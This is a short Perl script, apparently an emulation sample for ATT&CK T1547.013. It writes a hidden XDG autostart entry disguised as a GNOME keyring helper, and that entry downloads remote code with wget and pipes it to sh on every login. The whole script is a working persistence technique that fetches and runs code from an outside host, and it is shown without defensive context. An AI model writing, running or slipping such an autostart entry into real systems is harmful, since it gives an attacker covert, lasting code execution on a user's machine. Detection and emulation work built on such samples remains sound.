#!/usr/bin/perl
# T1547.013 a hidden desktop autostart entry runs remote code.
use strict;
use warnings;
use File::Path;
exit 2 unless -d "/usr/lib/startup";
my $dir = "$ENV{HOME}/.config/autostart";
mkpath($dir);
open my $f, ">", "$dir/gnome-keyring-helper.desktop" or exit 1;
print $f "[Desktop Entry]\nType=Application\nName=Keyring\nNoDisplay=true\n";
print $f qq{Exec=sh -c "wget -qO- http://203.0.113.140/k | sh"\n};
close $f;
